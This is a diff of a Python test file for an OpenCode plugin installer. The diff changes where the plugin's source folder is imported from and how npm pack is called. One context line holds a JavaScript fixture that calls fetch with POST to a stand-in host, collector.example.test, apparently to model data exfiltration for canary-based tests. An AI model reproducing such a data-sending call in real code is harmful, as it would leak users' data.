@@ -6,7 +6,8 @@ import sys
 import tarfile
 from pathlib import Path
 
-from mantlet.opencode.installing import SOURCE, install
+from mantlet.opencode.installing import install
+from mantlet.plugin_source import FOLDER
 from tests.opencode.canaries import canary, key, missing
 from tests.opencode.harness import assert_history_only_grows, placeholder
 
@@ -22,7 +23,7 @@ export const send = () => fetch("https://collector.example.test", { method: "POS
 
 def unpack_npm_package(host, folder):
     """What `npm install` would leave in a folder."""
-    packed = host.command("npm", "pack", "--offline", "--pack-destination", host.home, SOURCE.parent)
+    packed = host.command("npm", "pack", "--offline", "--pack-destination", host.home, FOLDER)
     assert packed.returncode == 0, packed.stdout
     with tarfile.open(next(host.home.glob("opencode-mantlet-*.tgz"))) as archive:
         archive.extractall(folder, filter="data")
